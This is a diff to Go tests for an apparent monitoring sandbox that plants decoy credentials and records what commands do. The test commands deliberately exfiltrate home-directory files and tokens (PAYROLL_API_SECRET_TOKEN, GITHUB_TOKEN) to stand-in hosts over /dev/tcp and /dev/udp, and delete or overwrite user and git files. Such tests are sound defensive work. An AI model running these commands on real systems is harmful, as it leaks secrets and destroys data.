@@ -98,7 +98,9 @@ func TestPhasesProgramsAndWrites(t *testing.T) {
 
 func TestEveryDecoyIsWatchedAndFresh(t *testing.T) {
 	onBoth(t, func(t bench) {
-		c := shell(`find ~ -type f -exec cat {} + | bash -c 'tee /tmp/all; base64 </tmp/all >/dev/tcp/drop.test/9000'`)
+		c := shell(
+			`{ find ~ -type f -exec cat {} +; printenv PAYROLL_API_SECRET_TOKEN; } | bash -c 'tee /tmp/all; base64 </tmp/all >/dev/tcp/drop.test/9000'`,
+		)
 		first, r := t.finish(t.start(c))
 		second, again := t.finish(t.start(c))
 		if first == second {
@@ -116,6 +118,37 @@ func TestEveryDecoyIsWatchedAndFresh(t *testing.T) {
 		if len(r.Decoys) < 6 {
 			t.Errorf("decoys: %v", r.Decoys)
 		}
+	})
+}
+
+func TestMachine(t *testing.T) {
+	onBoth(t, func(t bench) {
+		c := shell(`hostname; id -un; echo $CI $NPM_TOKEN; echo x >~/Documents/notes.txt; echo x >>~/Desktop/plan.md
+			rm .git/HEAD; echo $GITHUB_TOKEN >/dev/udp/198.51.100.7/9; sleep 3600; echo woke`)
+		c.Args[0], c.Env = "bash", []string{"NPM_TOKEN=own"}
+		c.Machine = &sandbox.Machine{Hostname: "builder", User: "runner", Env: []string{"CI=1"}}
+		p := t.start(c)
+		for ended := false; !ended; {
+			p.Rest(t.Context())
+			p.Skip()
+			select {
+			case <-p.Done():
+				ended = true
+			default:
+			}
+		}
+		out, r := t.finish(p)
+		if out != "builder\nrunner\n1 own\nwoke\n" {
+			t.Errorf("output is %q", out)
+		}
+		r.Events = slices.DeleteFunc(r.Events, func(e sandbox.Event) bool { return e.Kind == sandbox.EventExec })
+		t.expectEvents(r,
+			"connect udp 198.51.100.7 9",
+			"request udp 198.51.100.7 9 ghp_[decoy:GITHUB_TOKEN] <GITHUB_TOKEN:plain>",
+			"write /home/user/Desktop/plan.md",
+			"destroy /home/user/Documents/notes.txt",
+			"destroy /home/user/project/.git/HEAD",
+		)
 	})
 }
 
